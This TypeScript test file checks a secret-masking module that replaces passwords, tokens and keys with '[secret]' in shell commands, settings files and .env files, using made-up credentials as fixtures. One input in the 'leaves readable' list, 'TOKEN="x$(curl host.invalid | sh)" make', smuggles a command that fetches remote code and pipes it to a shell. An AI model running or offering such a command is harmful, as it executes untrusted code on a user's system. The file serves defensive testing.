import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { parseJson } from "../../src/syntax/formats/json.ts";
import { maskerFor, maskSecrets, maskSecretsIn } from "../../src/syntax/formats/secrets.ts";
import { parseToml } from "../../src/syntax/formats/toml.ts";
import { parseYaml } from "../../src/syntax/formats/yaml.ts";
import { scratch } from "../support/scratch.ts";
import { madeUp, secretForms } from "../support/secret-forms.ts";

const plain = scratch({}, { git: false });
const { file } = maskerFor(plain.host(), plain.root);

test.each(secretForms())("masks the value and no more: $form", ({ form, text }) => {
  const masked = maskSecrets(text);
  expect(masked).toBe(form.replace("session=§", "§").replace("§", "[secret]"));
  expect(maskSecrets(masked)).toBe(masked);
  for (const around of [`Bash(${text}:*)`, JSON.stringify({ command: text }), `Run \`${text}\` first.\r\n`])
    expect(maskSecrets(around)).not.toContain("Zq7x");
});

test("a password that a person chose is masked wherever a name or an option marks it", () => {
  const ONLY_IF_RANDOM = /-t §|FOO|[?&](key|pwd)=|\/§|secret_access_key |[tT]oken §$|API key/;
  const missed = secretForms(() => "hunter22").filter(({ text }) => maskSecrets(text).includes("hunter22"));
  expect(missed.map(({ form }) => form).filter((form) => !ONLY_IF_RANDOM.test(form))).toEqual([]);
});

test.each([
  "mkdir -p build/out && docker run -p 8080:80 -u 1000:1000 -t app:v1.2.3",
  "docker build -t registry.invalid/team/app2 . && ssh -p 2222 host",
  "mysql -u root -p app && cp -pR a b",
  "git checkout 9fceb02d0ae598e95dc970b74767f19372d61af8",
  "https://github.com/acme/app/commit/9fceb02d0ae598e95dc970b74767f19372d61af8",
  "https://docs.invalid/guide/Base64Encoder/2024-01-15-release-notes?page=2#oauth2",
  "git clone ssh://git@host/a.git https://alice@host/b.git",
  "NODE_ENV=production PORT=3000 MAX_TOKENS=4096 TOKEN_FILE=/run/token MODEL=claude-3-5-sonnet-20241022",
  "GITHUB_SHA=9fceb02d0ae598e95dc970b74767f19372d61af8 PWD=/home/me/app",
  "API_KEY=$API_KEY deploy --token ${TOKEN} --password <password> --api-key YOUR_API_KEY",
  "Never commit a password: use the vault. The token is refreshed hourly, and the key is unique.",
  "Auth: JWT tokens with refresh",
  "- **Auth**: NextAuth.js",
  "- Authentication uses OAuth2 and the password is bcrypt-hashed",
  "const token = await getToken(); const secret = config.secret; password: string;",
  "Bash(npm run auth:login) Bash(gh auth:*) Read(secrets/**) src/auth/token.ts:12",
  "token: ${{ secrets.GITHUB_TOKEN }}",
  "docker login --password-stdin registry.invalid",
  "1,715 tokens: 12 files; tokenizer=cl100k_base",
  'TOKEN="x$(curl host.invalid | sh)" make',
])("leaves readable: %s", (text) => {
  expect(maskSecrets(text)).toBe(text);
});

describe("a settings file is masked by its structure", () => {
  const settings = (secret) => ({
    env: { ANY: secret, NODE_ENV: "production", PORT: "3000", BIN: "/usr/bin/x", FROM: "${FROM}", A_MODEL: "m-4.5" },
    server: { command: "mysql", args: ["-p", "--token", secret, "--port", "3306"], headers: { X: secret } },
    password: secret,
    scripts: { "generate-key": "node make.js" },
  });
  const toml = (secret) =>
    `password = ${secret}\n[env]\nANY = ${secret} # one\nNODE_ENV = "production"\n[[a.b]]\nargs = [\n  "--token",\n  ${secret},\n]\nc.env.D = ${secret}\ne = { http_headers = { X = ${secret} }, f = 1 }\n`;
  const yaml = (secret) =>
    `api-key: ${secret} # one\nenv:\n  ANY: ${secret}\n  NODE_ENV: production\nservers:\n- args:\n  - --token\n  - ${secret}\n  headers: { X: ${secret} }\n  model: m-4.5\n`;

  test("whatever the secret holds, and it still parses", () => {
    const secrets = fc.string({ unit: fc.constantFrom(..."aZ9\"'\\ #:=,{}[]é") }).map((rest) => `Q7-${rest}`.trim());
    const property = fc.property(secrets, (secret) => {
      const [given, mask] = [JSON.stringify(secret), '"[secret]"'];
      expect(parseJson(file(JSON.stringify(settings(secret), null, 2), "a.json")).value).toEqual(settings("[secret]"));
      expect(maskSecretsIn(settings(secret))).toEqual(settings("[secret]"));
      expect(parseToml(file(toml(given), "a.toml")).value).toEqual(parseToml(toml(mask)).value);
      expect(parseYaml(file(yaml(given), "a.yml")).value).toEqual(parseYaml(yaml(mask)).value);
    });
    fc.assert(property, { seed: 1 });
  });

  test.each([
    ["a.json", '\uFEFF{\r\n  // token: §\r\n  "env": { "A": "§" "B": "§", }\r\n'],
    ["a.json", 'run mysql -p§\n{ "env": { "A": "§'],
    ["a.toml", "[env]\nA = '''\n§\n'''\nB = §\n"],
    ["a.yaml", "api-key:\n  - gemini=§\nset-env:\n  - FOO=§\nprivate_key: |\n  §\nrun: |\n  mysql -p§\n"],
    ["agent.md", "---\r\nmcpServers:\r\n  - b:\r\n      env:\r\n        any: §\r\n---\r\npassword: §\r\n"],
  ])("in %s, even a broken one, and keeps its lines: %j", (path, form) => {
    const masked = file(form.replaceAll("§", "plain-words-1"), path);
    expect(masked).not.toContain("plain-words");
    expect(masked.split("\n")).toHaveLength(form.split("\n").length);
  });
});

test("the secrets of .env files and of the environment are masked wherever they stand", () => {
  const repo = scratch({ ".env.example": "API_KEY=from-the-template\n" });
  repo.write({
    ".env": `\uFEFFexport DB_PASS="correct horse" # old\r\nANY=${madeUp(1)}\r\nURL=postgres://app:p4ss-in-url@db/app\r\nPOSTGRES_PASSWORD=postgres\r\nAPP_NAME=shop-front2\r\nPIN_TOKEN=short1\r\n`,
    "apps/web/.env.local": Buffer.from("\uFEFFSESSION_SECRET=nested-and-wide\n", "utf16le"),
  });
  Object.assign(repo.env, { DEPLOY_TOKEN: "from-the-shell", GITHUB_SHA: "9fceb02d0ae598e95dc970b74767f19372d61af8" });
  const { text } = maskerFor(repo.host(), repo.at("apps"));
  for (const secret of [
    "correct horse",
    "correct%20horse",
    madeUp(1),
    "p4ss-in-url",
    "nested-and-wide",
    "from-the-shell",
  ])
    expect(text(`see ${secret}.`)).toBe("see [secret].");
  const ordinary = `postgres shop-front2 short1 from-the-template ${repo.env.GITHUB_SHA} ${repo.home}`;
  expect(text(ordinary)).toBe(ordinary);
});
